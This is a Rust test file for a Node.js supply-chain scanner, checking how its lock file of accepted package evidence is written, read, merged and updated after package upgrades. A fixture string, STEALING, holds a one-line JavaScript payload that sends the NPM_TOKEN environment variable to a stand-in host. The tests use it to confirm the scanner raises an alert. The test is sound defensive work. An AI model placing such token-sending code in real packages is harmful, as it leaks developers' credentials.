//! `node-scan.lock`: how `check` writes, reads and updates the accepted evidence.

use std::path::Path;

use node_scan::views::{Baseline, Inventory};

use super::release;
use crate::kit::{on_disk, project, run, scan_tree, write};
use crate::views::{hostile_tree, inventory};

const ORDINARY: &str = "exports.run = () => require('child_process').exec('git status')";
const STEALING: &str = "exports.run = () => fetch('https://collect.invalid/' + process.env.NPM_TOKEN)";

fn install(folder: &Path, name: &str, version: &str, code: &str) {
    write(
        &folder.join(format!("node_modules/{name}/package.json")),
        format!(r#"{{"name":"{name}","version":"{version}"}}"#),
    );
    write(&folder.join(format!("node_modules/{name}/index.js")), code);
}

/// Returns an app with the packages `a` and `b`, after `check --init`.
fn accepted_app() -> tempfile::TempDir {
    let folder = on_disk(&[("package.json", r#"{"name":"app","dependencies":{"a":"*","b":"*"}}"#)]);
    install(folder.path(), "a", "1.0.0", ORDINARY);
    install(folder.path(), "b", "1.0.0", "");
    assert_eq!(run(folder.path(), &["check", "--init"]).0, 0);
    folder
}

fn lock_of(folder: &Path) -> String {
    std::fs::read_to_string(folder.join("node-scan.lock")).unwrap()
}

#[test]
fn an_ordinary_upgrade_passes_and_changes_one_line() {
    let folder = accepted_app();
    let before = lock_of(folder.path());
    let lines: Vec<_> = before.lines().filter(|line| !line.starts_with('#')).collect();
    assert!(lines.is_sorted() && lines.contains(&"a command git status"), "{before}");
    install(folder.path(), "a", "1.1.0", &format!("\n\n{ORDINARY}"));
    assert_eq!(run(folder.path(), &["check"]).0, 0);
    assert_eq!(run(folder.path(), &["check", "--accept"]).0, 0);
    assert_eq!(lock_of(folder.path()), before.replace("a package 1.0.0", "a package 1.1.0"));
}

#[test]
fn an_alert_fails_until_its_package_is_accepted() {
    let folder = accepted_app();
    let check = |words: &[&str]| run(folder.path(), &[&["check"], words].concat());
    install(folder.path(), "a", "1.0.1", STEALING);
    install(folder.path(), "b", "1.0.1", STEALING);
    // An exception for a capability does not excuse what a package later does with it.
    let policy = folder.path().join("node-scan.toml");
    write(&policy, std::fs::read_to_string(&policy).unwrap() + "\n[[allow]]\npackage = \"a\"\nreason = \"Trusted.\"\n");
    let (status, text, _) = check(&[]);
    assert!(status == 1 && text.contains("alert: a 1.0.0 → 1.0.1") && text.contains("check --accept a`"), "{text}");
    assert!(check(&["--format", "sarif"]).1.contains("\"alert-secret-near-network\""));

    assert_eq!(check(&["--accept", "c"]).0, 2);
    assert_eq!(check(&["--accept", "a"]).0, 0);
    let (status, text, _) = check(&[]);
    assert!(status == 1 && !text.contains("alert: a ") && text.contains("alert: b "), "{text}");
    assert_eq!([check(&["--accept", "b"]).0, check(&[]).0], [0, 0]);
}

#[test]
fn a_missing_or_damaged_lock_never_passes() {
    let folder = accepted_app();
    let (file, good) = (folder.path().join("node-scan.lock"), lock_of(folder.path()));
    for (text, cause) in [
        (String::new(), "is no lock of node-scan"),
        (good.replace("format 1", "format 2"), "upgrade node-scan"),
        (format!("{good}<<<<<<< HEAD\n"), "merge conflict"),
        (format!("{good}a package 1.0.0\n"), "this line is damaged"),
    ] {
        write(&file, text);
        let (status, _, stderr) = run(folder.path(), &["check"]);
        assert!(status == 2 && stderr.contains(cause), "{stderr}");
    }
    std::fs::remove_file(file).unwrap();
    assert_eq!(run(folder.path(), &["check"]).0, 2);
}

#[test]
fn a_printed_policy_needs_no_lock() {
    let folder = on_disk(&[("package.json", r#"{"name":"app"}"#), ("index.js", ORDINARY)]);
    let (_, policy, _) = run(folder.path(), &["check", "--init", "--policy", "-"]);
    write(&folder.path().join("node-scan.toml"), policy);
    assert!(run(folder.path(), &["check"]).0 == 0 && !folder.path().join("node-scan.lock").exists());
}

#[test]
fn a_lock_reads_back_whole_however_it_was_saved_or_merged() {
    let baseline = Baseline::of(&inventory(hostile_tree())).unwrap();
    let text = baseline.to_lock();
    assert!(text.chars().all(|letter| letter == '\n' || !letter.is_control() && letter != '\u{202e}'), "{text}");
    let utf16: Vec<u8> = format!("\u{feff}{text}").encode_utf16().flat_map(u16::to_le_bytes).collect();
    let merged: String = text.lines().rev().chain(text.lines()).flat_map(|line| [line, "\n"]).collect();
    for bytes in [text.clone().into(), format!("\u{feff}{}", text.replace('\n', "\r\n")).into(), utf16, merged.into()] {
        assert_eq!(Baseline::from_lock(&bytes, "lock").unwrap(), baseline);
    }
}

#[test]
fn a_kind_of_fact_that_is_not_known_is_written_back_as_it_was() {
    let lock = Baseline::from_lock(b"# node-scan lock, format 1\na \"new kind\" value\n", "node-scan.lock").unwrap();
    assert!(lock.to_lock().ends_with("\na \"new kind\" value\n"));
}

#[test]
fn evidence_from_an_older_analysis_alarms_only_for_packages_that_changed() {
    // The older analysis is played by a scan that saw nothing in the same version.
    let saved = scan_tree(release("1.0.0", "", "")).text;
    let older = regex::Regex::new(r#""analysis":\d+"#).unwrap().replace(&saved, r#""analysis":1"#);
    let lock = Baseline::of(&Inventory::read(older.as_bytes()).unwrap()).unwrap().to_lock();
    let baseline = Baseline::from_lock(lock.as_bytes(), "lock").unwrap();
    assert!(baseline.alerts(&inventory(release("1.0.0", "", STEALING))).unwrap().is_empty());
    assert!(!baseline.alerts(&inventory(release("1.0.1", "", STEALING))).unwrap().is_empty());
    // With the same analysis, other evidence in the same version means that the files were changed.
    let current = Baseline::of(&Inventory::read(saved.as_bytes()).unwrap()).unwrap();
    assert!(!current.alerts(&inventory(release("1.0.0", "", STEALING))).unwrap().is_empty());
}

#[test]
fn a_stored_lock_of_format_1_still_accepts_its_tree() {
    let stored = std::fs::read(project("fixtures/format-1.lock")).unwrap();
    let baseline = Baseline::from_lock(&stored, "lock").unwrap();
    assert_eq!(baseline.to_lock().as_bytes(), stored);
    assert!(baseline.alerts(&inventory(release("1.0.0", "", STEALING))).unwrap().is_empty());
}
